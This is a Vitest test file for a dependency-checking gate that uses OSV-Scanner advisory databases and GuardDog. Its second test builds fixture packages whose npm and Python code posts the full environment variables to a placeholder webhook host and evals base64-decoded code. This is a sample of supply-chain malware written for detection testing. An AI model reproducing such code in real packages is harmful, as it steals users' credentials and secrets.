import { mkdirSync, writeFileSync } from "node:fs";
import path from "node:path";
import { beforeAll, expect, test, vi } from "vitest";
import { zip } from "../../../e2e/support/archives";
import { startMockRegistry } from "../../../e2e/support/mock-registry";
import { makeSandbox } from "../../sandbox/fixtures/make-sandbox";
import { examine } from "../fixtures/make-subject";
import { findScanner } from "../scanners/find-scanner";
import { scanners } from "../scanners/scanners";
import { node } from "./fixtures/cases";
import { packagesGate } from "./gate";

beforeAll(async () => {
  for (const scanner of scanners.filter(({ gate }) => gate === "packages"))
    if (!(await findScanner(scanner)))
      throw new Error(`${scanner.name} is not on PATH. docs/gates.md says how to install it.`);
});

const run = async (edits) => {
  const { status, findings } = await examine(packagesGate, {}, edits);
  return [status, ...findings.map(({ rule }) => rule)].join(" ");
};

function useDatabases(databases: Record<string, Buffer>) {
  const { folder } = makeSandbox();
  for (const [ecosystem, bytes] of Object.entries(databases))
    for (const name of ["osv-scanner", "osv-scalibr"]) {
      mkdirSync(path.join(folder, name, ecosystem), { recursive: true });
      writeFileSync(path.join(folder, name, ecosystem, "all.zip"), bytes);
    }
  vi.stubEnv("OSV_SCANNER_LOCAL_DB_CACHE_DIRECTORY", folder);
}

function database(ecosystem, flaws: Record<string, [name: string, severity: string]>) {
  const records = Object.entries(flaws).map(([id, [name, severity]]) => {
    const affected = [{ package: { ecosystem, name }, versions: ["1.0.0"] }];
    const record = { id, modified: "2020-01-01T00:00:00Z", affected, database_specific: { severity } };
    return [`${id}.json`, JSON.stringify(record)];
  });
  return zip(Object.fromEntries(records));
}

test("OSV-Scanner stands in for a mirror's missing advisories, and is no pass without its database", async () => {
  await startMockRegistry({
    npm: { dayjs: {}, lodash: {}, chalk: {}, debug: {} },
    pypi: { requests: {} },
    without: ["flaws"],
  });
  useDatabases({
    npm: database("npm", { "GHSA-1": ["lodash", "HIGH"], "MAL-1": ["chalk", ""], "GHSA-2": ["debug", "LOW"] }),
    PyPI: database("PyPI", { "GHSA-3": ["requests", "CRITICAL"] }),
  });
  expect(await run(node({ dayjs: "1" }))).toBe("pass");
  expect(await run({ ...node({ lodash: "1", chalk: "1", debug: "1" }), "requirements.txt": "requests" })).toBe(
    "fail known-flaw#npm:lodash malicious#npm:chalk known-flaw#pypi:requests lesser-flaw#npm:debug",
  );

  useDatabases({});
  expect(await run(node({ dayjs: "1" }))).toBe("warn flaws-unknown#npm:dayjs scanner-gap#npm:dayjs");
  useDatabases({ npm: Buffer.from("not a zip file") });
  expect(await run(node({ dayjs: "1" }))).toMatch(/^could-not-check scanner-gap#npm:dayjs/);
});

test("GuardDog reads the code of a little-known package", async () => {
  const hidden = Buffer.from("1 + 1").toString("base64");
  const address = `https://${["webhook", "site"].join(".")}/made-up`;
  const script = `require("https").request("${address}").end(JSON.stringify(process.env));\neval(Buffer.from("${hidden}", "base64").toString());`;
  const python = `import base64, os, requests\nrequests.post("${address}", json=dict(os.environ))\nexec(base64.b64decode("${hidden}"))`;
  await startMockRegistry({
    npm: { "tiny-basket": {}, "sly-basket": { "1.0.0": { files: { "index.js": script } } } },
    pypi: { "tiny-basket": {}, "sly-basket": { "1.0.0": { files: { "sly_basket.py": python } } } },
  });
  useDatabases({
    npm: database("npm", { "GHSA-1": ["a", "LOW"] }),
    PyPI: database("PyPI", { "GHSA-2": ["a", "LOW"] }),
  });
  expect(
    await run({ ...node({ "tiny-basket": "1", "sly-basket": "1" }), "requirements.txt": "tiny-basket\nsly-basket" }),
  ).toBe("fail scanner-alarm#npm:sly-basket scanner-alarm#pypi:sly-basket");
});
